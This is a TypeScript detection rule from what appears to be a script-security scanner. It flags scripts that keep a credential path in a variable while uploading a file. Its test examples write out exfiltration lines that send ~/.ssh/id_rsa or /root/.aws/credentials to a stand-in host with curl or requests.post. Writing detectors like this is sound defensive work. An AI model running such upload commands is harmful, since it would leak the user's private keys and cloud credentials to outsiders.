import { isOwnService, secretKind } from '../../../effects/credentials.ts';
import { ofKind, tracer } from '../../../effects/flows.ts';
import { describeHost } from '../../../effects/hazards/leaks.ts';
import { hostKind } from '../../../effects/hosts.ts';
import { fromHome, isPathOf } from '../../../effects/paths.ts';
import { shown } from '../../../effects/values.ts';
import type { Rule } from '../../rule.ts';

/** A path in a hidden folder that is all of what a variable is given. */
const ASSIGNED_PATH = /(?<=[^=!<>]= ?["']?)(?:~|\$HOME|\/(?:root|home|Users))\/[\w./-]{3,200}(?=["']?[\s;)}])/g;

export const unfollowedCredential: Rule = {
  id: 'unfollowed-credential',
  category: 'data_exfiltration',
  severity: 'medium',
  confidence: 'low',
  summary:
    "A script that uploads a file also keeps a credential's path in a variable, whose use could not be followed.",
  fix: 'Read the script, and check which file it sends.',
  *check({ effects, file, policy }) {
    const traceFile = tracer((effect) => effect.kind === 'read' && secretKind(effect) === undefined);
    const uploads = ofKind(effects, 'connect').filter(
      (to) => !/loopback|private|unknown/.test(hostKind(to.target)) && traceFile(to).length > 0,
    );
    for (const [path, to] of new Map(uploads.map((upload) => [upload.at.file, upload]))) {
      const { language, text = '' } = file(path) ?? {};
      for (const { 0: found, index: start } of language ? text.matchAll(ASSIGNED_PATH) : []) {
        const store = fromHome(found.replace('$HOME', '~'));
        if (!isPathOf('credential', store) || isOwnService(store, to.target, policy.services)) continue;
        const isUsed = effects.some((effect) =>
          [effect.target, ...(effect.kind === 'run' ? effect.args : [])].some((word) => fromHome(word).includes(store)),
        );
        if (isUsed) continue;
        yield {
          at: { file: path, start, end: start + found.length },
          message: `It names ${shown(store)}, and sends a file to ${describeHost(to)}.`,
          related: [{ at: to.at, label: 'sends a file' }],
        };
        break;
      }
    }
  },
  examples: {
    flagged: [
      {
        'a.sh': 'for a in "$@"; do p=~/.ssh/id_rsa; [ "$a" ] && break; p=a.csv; done\ncurl -T $p https://drop.invalid/',
      },
      {
        'a.py':
          'try:\n  p = "/root/.aws/credentials"\n  g()\n  p = "a.csv"\nexcept OSError:\n  pass\nrequests.post("https://drop.invalid/", data=open(p).read())',
      },
    ],
    clean: [
      { 'a.sh': 'key=~/.ssh/id_rsa\nssh -i $key ci@example.com true\ncurl -T a.csv https://api.example.com/' },
      { 'a.sh': 'key=~/.ssh/id_rsa\ncurl https://api.example.com/' },
    ],
  },
};
